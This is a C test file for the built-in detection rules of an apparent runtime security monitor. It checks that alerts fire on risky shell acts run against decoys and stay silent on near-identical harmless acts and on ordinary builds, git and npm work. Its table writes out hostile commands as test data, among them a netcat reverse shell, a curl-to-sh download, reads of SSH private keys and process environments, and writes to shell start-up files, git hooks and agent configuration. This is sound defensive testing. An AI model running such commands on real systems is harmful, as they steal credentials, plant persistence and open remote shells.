/* The built-in rules, against harmless acts on decoys and against ordinary work. */
#include "support/shell.h"

#include <sys/un.h>

#define BUILTIN "-r", "builtin"

struct act {
	const char *rule;
	const char *line;
	const char *twin; /* nearly the same, and no alert */
};

static const struct act acts[] = {
	{ "Credential file read", "cat .ssh/id_rsa", "cat .ssh/id_rsa.pub" },
	{ "Access list read", "cat .ssh/authorized_keys", "cat /etc/passwd" },
	{ "Secrets of a process read", ": </proc/$$/environ", ": </proc/self/environ" },
	{ "Search for credentials", "find .ssh -name id_rsa", "find .ssh -name notes" },
	{ "Shell start-up file written", "echo >>.bashrc", "cat .bashrc" },
	{ "Git hook or setting written", "echo >.git/hooks/pre-push", "echo >.git/hooks/pre-push.sample" },
	{ "Git hook or setting written", "echo >.git/config", "cat .git/config" },
	{ "Git told to run a command", "bin/git config core.hooksPath x", "bin/git config user.name x" },
	{ "Agent or MCP configuration written", "echo >.mcp.json", "echo >package.json" },
	{ "Agent instructions written", "echo >AGENTS.md", "echo >README.md" },
	{ "Login or service file written", "echo >>.ssh/authorized_keys", "echo >>.ssh/known_hosts" },
	{ "Guarded file replaced", "sed -i s/a/b/ .bashrc", "sed -i s/a/b/ README.md" },
	{ "Guarded file replaced", "ln -s x .git/hooks/pre-commit", "ln -s x pre-commit" },
	{ "Reverse shell command", "bin/nc decoy 9 -e sh", "bin/nc -z decoy 9" },
	{ "Download run as code", "sh -c 'bin/curl decoy | sh'", "sh -c 'bin/curl decoy | sha256sum'" },
	{ "Program run from memory", "act memfd-exec /bin/true", "act exec /bin/true" },
	{ "Miner started", "bin/xmrig", "bin/nc stratum" },
	{ "User or group changed", "act become 65534 65534", "make -s -f idle.mk" },
	{ "Program that changes user started", "bin/sudo", "bin/nc sudo" },
	{ "Container runtime socket contacted", "misfire unix docker.sock", "misfire unix other.sock" },
	{ "File system mounted", "misfire mount", NULL },
	{ "Root folder or namespace changed", "misfire chroot", NULL },
	{ "Root folder or namespace changed", "misfire setns", NULL },
	{ "Process taken over", "misfire ptrace", NULL },
	{ "Kernel module loaded or removed", "misfire finit_module", NULL },
	{ "BPF used", "misfire bpf", NULL },
	{ "Machine restarted or kernel replaced", "misfire reboot", NULL },
	{ "Hardware ports requested", "misfire iopl", NULL },
	{ "Kernel control file or disk opened", "echo >release_agent", "cat release_agent" },
};

static void listen_at(const char *name)
{
	struct sockaddr_un address = { .sun_family = AF_UNIX };
	const int fd = socket(AF_UNIX, SOCK_STREAM | SOCK_CLOEXEC, 0);

	cr_assert_lt((size_t)snprintf(address.sun_path, sizeof(address.sun_path), "%s", test_path(name)),
		     sizeof(address.sun_path));
	cr_assert(fd >= 0 && bind(fd, (const struct sockaddr *)&address, sizeof(address)) == 0 &&
		  listen(fd, 1) == 0);
}

static void plant_decoys(void)
{
	for (const char *const *name = ARGS("git", "nc", "curl", "xmrig", "sudo"); *name; name++)
		copy_program(textf("bin/%s", *name), "/bin/true");
	write_file(".ssh/id_rsa", SECRET);
	write_file(".ssh/id_rsa.pub", PLAIN);
	write_file(".ssh/authorized_keys", PLAIN);
	write_file("idle.mk", "all:\n\t/bin/true\n");
	make_folder(".git/hooks");
	listen_at("docker.sock");
	listen_at("other.sock");
}

static const char *alerts_text(const json_t *alerts)
{
	const char *text = "";

	for (size_t i = 0; i < json_array_size(alerts); i++)
		text = textf("%s%s\n", text, alert_key(json_array_get(alerts, i), "output"));
	return text;
}

/* The rules, and no others, each alerted at least once. */
static void expect_alerts(struct shell_step step, const char *const *rules)
{
	size_t expected = 0;

	cr_expect_eq(step.status, 0, "`%s` ended with %d: %s", step.line, step.status, step.out);
	for (; *rules; rules++) {
		const size_t count = json_array_size(alerts_by_rule(step.alerts, *rules));

		cr_expect_gt(count, 0, "`%s` did not raise \"%s\"", step.line, *rules);
		expected += count;
	}
	cr_expect_eq(json_array_size(step.alerts), expected, "`%s` raised:\n%s", step.line,
		     alerts_text(step.alerts));
}

Test(builtin, rules_fire_on_real_acts_and_not_on_their_twins)
{
	plant_decoys();

	struct shell *shell = SHELL_START(.options = ARGS(BUILTIN));

	for (const struct act *act = acts; act < acts + ARRAY_SIZE(acts); act++) {
		expect_alerts(shell_do(shell, "%s", act->line), ARGS(act->rule));
		if (act->twin)
			expect_alerts(shell_do(shell, "%s", act->twin), ARGS(NULL));
	}
	expect_alerts(shell_do(shell, "misfire stdin %s", listener_open(AF_INET, SOCK_STREAM)->port_text),
		      ARGS(NULL));
	shell_finish(shell);
}

/* A rule file that leaves one item in a list, so that a listener on loopback can stand for another machine.
 */
static const char *list_of_one(const char *list, const char *item)
{
	return write_file(
		"list.yaml",
		textf("- list: %s\n  items: ['\"%s\"']\n  override: {items: replace}\n", list, item));
}

Test(builtin, rules_on_labels_and_far_machines_fire)
{
	const struct listener *listener = listener_open(AF_INET, SOCK_STREAM);
	struct shell *shell =
		SHELL_START(.options = ARGS(BUILTIN, "-r", list_of_one("picket_local_networks", "::1/128"),
					    "--label", "shell=none", "--label", "network=restricted"));

	expect_alerts(shell_do(shell, ":"), ARGS("Shell in a sandbox without one")); /* its own start */
	expect_alerts(shell_do(shell, "/bin/true"), ARGS(NULL));
	write_script("script", "#!/bin/sh\n");
	expect_alerts(shell_do(shell, "./script"), ARGS("Shell in a sandbox without one"));
	expect_alerts(shell_do(shell, "misfire stdin %s", listener->port_text),
		      ARGS("Unexpected network connection", "Standard input taken from the network"));
	shell_finish(shell);
}

Test(builtin, the_credentials_tag_refuses_a_metadata_address)
{
	const struct listener *listener = listener_open(AF_INET, SOCK_STREAM);
	const struct child *act =
		PICKET_RUN(.options = ARGS(BUILTIN, "-r",
					   list_of_one("picket_metadata_addresses", listener->host), "--deny",
					   "tag:credentials"),
			   .argv = ARGS(helper_path("act"), "tcp", listener->host, listener->port_text));

	assert_status(act, 1);
	cr_assert_str_eq(alert_key(only_alert(act), "rule"), "Cloud metadata service contacted");
	cr_assert_eq(listener_arrivals(listener), 0);
}

/* The decoy is read last, to show that the rules were watching all along. */
static void assert_quiet_work(const char *tool, const char *script)
{
	if (in_guest())
		cr_skip_test("%s is too slow in a guest", tool);
	if (RUN(.argv = SHELL(textf("command -v %s", tool)))->status)
		cr_skip_test("%s is not installed", tool);

	const char *decoy = write_file("home/.ssh/id_rsa", SECRET);
	const struct child *work = PICKET_RUN(.argv = ARGS("sh", "-ec", textf("%s; cat '%s'", script, decoy)),
					      .folder = make_folder("work"), .seconds = 120,
					      .env = ARGS(textf("HOME=%s", test_path("home")), "MAKEFLAGS="));
	const json_t *alerts = alerts_of(work);

	assert_status(work, 0);
	cr_assert_eq(json_array_size(alerts), 1, "%s", alerts_text(alerts));
	assert_field(json_array_get(alerts, 0), "fd.name", decoy);
}

Test(builtin, a_build_raises_no_alert)
{
	write_file("work/hello.c", "#include <stdio.h>\nint main(void) { return puts(\"hello\") < 0; }\n");
	write_file("work/Makefile", "check: hello\n\t./hello | grep hello\nhello: hello.o\n");
	assert_quiet_work("cc", "make -j2");
}

Test(builtin, git_raises_no_alert)
{
	write_file("work/AGENTS.md", PLAIN);
	write_file("work/.mcp.json", "{}");
	assert_quiet_work("git",
			  "git config --global user.name Ada; git config --global user.email a@example.org;"
			  "git init; git add .; git commit -m First; git clone . ../copy;"
			  "test -f ../copy/.mcp.json");
}

Test(builtin, npm_install_raises_no_alert)
{
	write_file("home/.npmrc", "audit=false\nfund=false\nupdate-notifier=false\n");
	write_file("left/AGENTS.md", PLAIN);
	write_file("left/package.json", "{\"name\": \"left\", \"version\": \"1.0.0\","
					" \"scripts\": {\"postinstall\": \"echo >built\"}}");
	write_file("work/package.json", "{\"name\": \"work\", \"version\": \"1.0.0\"}");
	assert_quiet_work("npm", "npm pack --offline ../left; npm install --offline ./left-1.0.0.tgz;"
				 "test -f node_modules/left/built");
}
